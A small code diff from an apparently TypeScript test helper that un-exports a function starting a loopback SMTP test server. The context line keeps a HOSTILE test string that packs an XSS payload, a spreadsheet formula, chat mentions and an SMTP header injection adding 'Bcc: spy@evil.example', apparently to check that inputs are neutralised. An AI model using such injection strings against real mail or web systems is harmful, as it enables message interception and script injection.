@@ -10,7 +10,7 @@ export const HOSTILE =
   '=1+1 <img src=x onerror=alert(1)> "{amount}" ``` <!channel> @everyone\r\nBcc: spy@evil.example\r\n.\r\n';
 
 /** A real SMTP server on loopback. `refuse` sets the code that it answers at each stage. */
-export async function startMailServer() {
+async function startMailServer() {
   const inbox: (ParsedMail & { recipients: string[] })[] = [];
   const refuse: { signIn?: number; recipient?: number; afterKeeping?: number } = {};
   const answer = (responseCode?: number) => (responseCode ? Object.assign(new Error("no"), { responseCode }) : null);
